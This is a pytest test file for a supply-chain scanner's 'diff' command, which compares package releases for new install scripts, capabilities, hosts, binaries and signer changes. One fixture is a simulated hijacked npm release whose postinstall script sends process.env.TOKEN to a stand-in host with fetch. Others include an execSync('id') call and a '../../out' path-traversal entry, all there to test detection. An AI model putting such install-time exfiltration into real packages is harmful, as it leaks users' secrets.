"""assay diff, on archives and on saved reports."""
import json
import random

import pytest

from support import binaries
from support.archives import npm_tarball, save, tgz
from support.cli import assay, report

SPAWNS = "const cp = require('child_process');\ncp.execSync('id');\n"


@pytest.fixture
def pair(tmp_path):
    return lambda old, new: (save(tmp_path, "old.tgz", old), save(tmp_path, "new.tgz", new))


def next_release(files=None, **manifest):
    return npm_tarball(files, version="1.1.0", **manifest)


def rules(result):
    return sorted(finding["rule"] for finding in result.findings())


def saved(path, name, *command):
    return save(path.parent, name, report(*command, path).bytes)


def test_the_same_release_has_no_changes_and_no_new_findings(pair):
    release = npm_tarball({"a.js": SPAWNS}, scripts={"install": "node a.js"})
    sides = pair(release, release)
    result = report("diff", *sides, "--fail-on", "low", status=0)
    assert result.json["schema"] == "assay.diff/1" and result.json["complete"]
    assert result.json["findings"] == [] and result.json["carried_findings"] >= 1
    assert result.json["files"]["unchanged"] == 2 and result.json["api"] == []
    assert "install scripts, capabilities, hosts" in assay("diff", *sides).out


def test_a_hijacked_release_leads_with_what_it_runs(pair):
    sides = pair(npm_tarball(), next_release(
        {"setup.js": SPAWNS + "fetch('https://drop.example.test/' + process.env.TOKEN)"},
        scripts={"postinstall": "node setup.js"}, dependencies={"helper": "^1.0.0"}))
    result = report("diff", *sides, status=0)
    diff = result.json
    assert diff["install_scripts"] == [{"name": "postinstall", "old": None, "new": "node setup.js"}]
    assert diff["capabilities"]["added"] == ["child_process", "network"]
    assert (diff["hosts"]["added"], diff["env"]["added"], diff["commands"]["added"]) == (
        ["drop.example.test"], ["TOKEN"], ["id"])
    assert {"package.install-script", "diff.capability", "diff.host", "diff.dependency"} <= set(
        rules(result))
    text = assay("diff", *sides, "--fail-on", "medium", status=1).out
    places = [text.index(f"  {label} ") for label in "Install Reaches Hosts Depends Files".split()]
    assert places == sorted(places)
    assay("diff", *reversed(sides), "--fail-on", "medium", status=0)


def test_install_code_can_change_under_the_same_command(pair):
    scripts = {"install": "node a.js"}
    result = report("diff", *pair(
        npm_tarball({"a.js": "require('./b.js')", "b.js": "1"}, scripts=scripts),
        next_release({"a.js": "require('./b.js')", "b.js": "2"}, scripts=scripts)))
    assert (result.json["install_scripts"], result.json["install_files"]) == ([], ["b.js"])
    assert rules(result) == ["diff.install-code"]


def test_a_moved_file_is_no_new_capability(pair):
    result = report("diff", *pair(
        npm_tarball({"run.js": SPAWNS, "x/same.txt": "same", "gone": "", "quiet.js": "1"}),
        next_release({"v1/run.js": SPAWNS + "//", "y/other.txt": "same", "came": "",
                      "quiet.js": SPAWNS})))
    files = result.json["files"]
    assert files["added"] == ["came", "v1/run.js", "y/other.txt"]
    assert files["removed"] == ["gone", "run.js", "x/same.txt"]
    assert files["changed"] == ["package.json", "quiet.js"]
    assert files["moved"] == [{"from": "run.js", "to": "v1/run.js", "changed": True},
                              {"from": "x/same.txt", "to": "y/other.txt", "changed": False}]
    assert result.json["capability_files"] == [{"name": "child_process", "paths": ["quiet.js"]}]
    assert result.json["capabilities"]["added"] == [] and rules(result) == []


def test_a_file_that_became_a_folder_is_followed_by_its_size(pair):
    diff = report("diff", *pair(
        npm_tarball({"run.js": SPAWNS, "big.js": SPAWNS * 9}),
        next_release({"run/index.js": "1", "run/main.js": SPAWNS + "//", "big/a.js": "2"}))).json
    assert diff["files"]["moved"] == [{"from": "run.js", "to": "run/main.js", "changed": True}]


def test_a_versioned_top_folder_does_not_make_everything_new(pair):
    def sdk(version, exports):
        return tgz({f"lib/libx.so.{version}": binaries.elf(exports=exports, library=True),
                    "include/x.h": "".join(f"int {name}(void);" for name in exports)},
                   f"sdk-{version}/")
    diff = report("diff", *pair(sdk("1.9", ["a", "b"]), sdk("1.10", ["b", "c"])),
                  "--as", "archive").json
    assert len(diff["files"]["moved"]) == 2 and diff["natives"]["added"] == []
    [library] = diff["natives"]["changed"]
    assert library["from"] == "sdk-1.9/lib/libx.so.1.9"
    assert library["exports"] == {"added": ["c"], "removed": ["a"]}
    assert diff["c_functions"] == {"added": ["c"], "removed": ["a"], "changed": []}


@pytest.mark.parametrize("old, new, direction, found", [
    ("^1.2.0-beta.12", "^1.1.0", "down", ["diff.downgrade"]),
    ("~1.9", "1.10.x", "up", []),
    (">=2 <3", "^2.0.0", None, []),
    ("^1.0.0", "npm:other@1", None, ["diff.dependency"]),
])
def test_dependency_ranges(pair, old, new, direction, found):
    result = report("diff", *pair(
        npm_tarball(dependencies={"d": old}),
        next_release(dependencies={"d": new}, devDependencies={"t": "1"})))
    assert result.json["dependencies"][0] == {
        "name": "d", "old": old, "new": new, "kind": "runtime", "direction": direction}
    assert rules(result) == found


def test_api_changes_ignore_comments_and_layout(pair):
    old = "export function gone(): void; export function same(a: 'x'): void;" \
          "export interface O { a: string; b: number } export type M = 'p' | 'q';"
    new = "export function came(): void;\n/** Said. */ export function same( a : \"x\" ): void;" \
          "export interface O { a: number; c: number } export type M = 'p' | 'r';"
    sides = pair(npm_tarball({"index.d.ts": old}), next_release({"index.d.ts": new}))
    [entry] = report("diff", *sides).json["api"]
    assert [entry[key] for key in ("entry", "added", "removed", "changed")] == [
        ".", ["came"], ["gone"], ["M", "O"]]
    assert entry["details"][0]["values"] == {"added": ["r"], "removed": ["q"]}
    assert entry["details"][1]["members"] == {"added": ["c"], "removed": ["b"], "changed": ["a"]}
    assert "members c" in assay("diff", *sides, "--verbose").out


def test_binaries_are_compared_by_symbol_and_hardening(pair):
    result = report("diff", *pair(
        npm_tarball({"a.exe": binaries.pe({"api-ms-win-a.dll": ["Sleep"]})}),
        next_release({"a.exe": binaries.pe({"api-ms-win-b.dll": ["Sleep", "CreateProcessW"]},
                                           ldflags=["/nxcompat:no"]),
                      "b.wasm": binaries.wasm()})))
    [binary] = result.json["natives"]["changed"]
    assert binary["imports"] == {"added": ["CreateProcessW"], "removed": []}
    assert [(change["old"], change["new"]) for change in binary["hardening"]] == [("yes", "no")]
    assert result.json["capabilities"]["added"] == ["native:process"]
    assert {"diff.hardening", "diff.binary", "diff.capability"} <= set(rules(result))


@pytest.mark.parametrize("signature, found", [
    ({"signature": "valid", "signer": "Maker", "trust": "trusted"}, False),
    ({"signature": "valid", "signer": "Other", "trust": "trusted"}, True),
    ({"signature": "valid", "signer": "Maker", "trust": "untrusted"}, True),
    ({"signature": "none", "signer": None, "trust": "none"}, True),
])
def test_signers(pair, signature, found):
    sides = pair(npm_tarball({"a.exe": binaries.pe()}), next_release({"a.exe": binaries.pe(["A"])}))
    first = {"signature": "valid", "signer": "Maker", "trust": "trusted"}
    for side, facts in zip(sides, (first, signature)):
        document = report(side).json
        document["natives"][0]["signature"].update(facts)
        side.write_text(json.dumps(document))
    assert bool(report("diff", *sides).findings("diff.signer")) == found


def test_mechanisms_and_switches(pair):
    result = report("diff", *pair(
        npm_tarball({"a.js": "f('bwrap', 'sandbox-exec', '--audit')"}),
        next_release({"a.js": "f('bwrap', '--audit', '--no-sandbox')"})))
    assert result.json["mechanisms"] == {"added": [], "removed": ["seatbelt"], "changed": []}
    assert result.json["weakening"] == {"added": ["--no-sandbox"], "removed": []}
    assert {"diff.mechanism-removed", "diff.weakening-switch"} <= set(rules(result))


def test_only_a_new_high_finding_fails(pair):
    sides = pair(npm_tarball(), next_release({"../../out": "x"}))
    assay("diff", *sides, status=1)
    assay("diff", *reversed(sides), status=0)
    assay("diff", sides[1], sides[1], status=0)


def test_a_waiver_accepts_a_new_finding(pair, tmp_path):
    sides = pair(npm_tarball(), next_release({"a.js": SPAWNS}))
    waivers = save(tmp_path, "waivers.json", json.dumps({"waivers": [
        {"rule": "diff.capability", "package": "sample@1.1.0", "reason": "reviewed"}]}))
    for mode in [], ["--patch"]:
        assay("diff", *sides, *mode, "--fail-on", "medium", status=1)
        assay("diff", *sides, *mode, "--fail-on", "medium", "--waivers", waivers, status=0)


@pytest.mark.parametrize("checks, found, status", [
    ([], [], 0),
    ([{"id": "provenance", "status": "verified"}], [], 0),
    ([{"id": "registry-signature", "status": "verified"}], ["diff.check-lost"], 0),
    ([{"id": "provenance", "status": "mismatch"}], [], 1),
])
def test_proofs_of_origin(pair, checks, found, status):
    sides = pair(npm_tarball(), next_release())
    for side, made in zip(sides, ([{"id": "provenance", "status": "verified"}], checks)):
        side.write_text(json.dumps({**report(side).json, "checks": made}))
    assert rules(report("diff", *sides, status=status)) == found


def test_saved_reports_give_the_same_diff(pair):
    old, new = pair(npm_tarball({"a.js": "1", "index.d.ts": "export const a: 1"}),
                    next_release({"b.js": SPAWNS, "x": binaries.elf()}))
    direct = report("diff", old, new).json
    for sides in (saved(old, "o.json"), new), (saved(old, "o.json"), saved(new, "n.json")):
        indirect = report("diff", *sides).json
        assert {**indirect, "old": 0, "new": 0} == {**direct, "old": 0, "new": 0}
    piped = report("diff", "-", new, input=report(old).bytes).json
    assert piped["files"] == direct["files"]


def test_a_missing_section_is_not_unchanged(pair):
    old, new = pair(npm_tarball(), next_release({"a.js": SPAWNS}))
    sides = saved(old, "verified.json", "verify"), new
    diff = report("diff", *sides, status=3).json
    assert not diff["complete"] and "capabilities" in diff["not_compared"]
    assert "capabilities" not in diff
    assert "not compared: " in assay("diff", *sides, status=3).out


@pytest.mark.parametrize("broken", [0, 1])
def test_an_incomplete_side_is_not_clean(pair, broken):
    whole = npm_tarball({"z": random.Random(1).randbytes(50000)})
    sides = pair(*(whole[:-20000] if side == broken else whole for side in (0, 1)))
    result = assay("diff", *sides, "--fail-on", "none", status=3)
    assert "INCOMPLETE" in result.out and "Same" not in result.out


def test_wrong_sides(pair, tmp_path):
    old, new = pair(npm_tarball(), next_release())
    assert "missing.tgz" in assay("diff", old, tmp_path / "missing.tgz", status=3).err
    assert "--patch" in assay("diff", saved(old, "o.json"), new, "--patch", status=2).err
    assert "2 documents" in assay("diff", saved(old, "two.json", new), new, status=2).err
    assert "neither" in assay("diff", saved(new, "d.json", "diff", old), new, status=2).err
    cut = save(tmp_path, "cut.json", report(old).bytes[:-9])
    assert "cut.json" in assay("diff", cut, new, status=3).err
    assay("diff", "-", "-", status=2)


def scrambled(value, chance):
    if chance.random() < 0.08:
        return chance.choice([None, 7, "x\0\x1b", [], {}, [None, [1]], {"name": 1}, True])
    if isinstance(value, dict):
        return {key: scrambled(item, chance) for key, item in value.items()}
    return [scrambled(item, chance) for item in value] * 2 if isinstance(value, list) else value


def edited(document, chance):
    parts = {key: scrambled(item, chance) for key, item in document.items()}
    return json.dumps({**parts, "schema": document["schema"]})


def test_edited_reports_and_diffs_are_survived(pair, tmp_path):
    sides = pair(*(npm_tarball({"a.js": SPAWNS + f"f('bwrap', '{word}')", word: "same",
                                "x": binaries.elf([word], [word], library=True),
                                "index.d.ts": f"export interface O {{ {word}: 'audit' | 'b' }}"},
                               dependencies={"d": str(len(word))}, scripts={"install": word})
                   for word in ("socket", "fork")))
    documents = [report(side).json for side in sides]
    diff = report("diff", *sides).json
    chance = random.Random(1)
    for _ in range(25):
        for side, document in zip(sides, documents):
            side.write_text(edited(document, chance))
        result = assay("diff", *sides, "--verbose")
        assert result.out and "\x1b" not in result.out
        sides[0].write_text(edited(diff, chance))
        assert assay("render", sides[0], "--verbose").out


def test_a_receipt_is_compared_only_with_a_receipt(tmp_path):
    receipt = save(tmp_path, "receipt.json", json.dumps({"schema": "assay.receipt/1"}))
    assert report("diff", receipt, receipt).json["schema"] == "assay.receipt-diff/1"
    target = save(tmp_path, "p.tgz", npm_tarball())
    assert "another receipt" in assay("diff", receipt, target, status=2).err
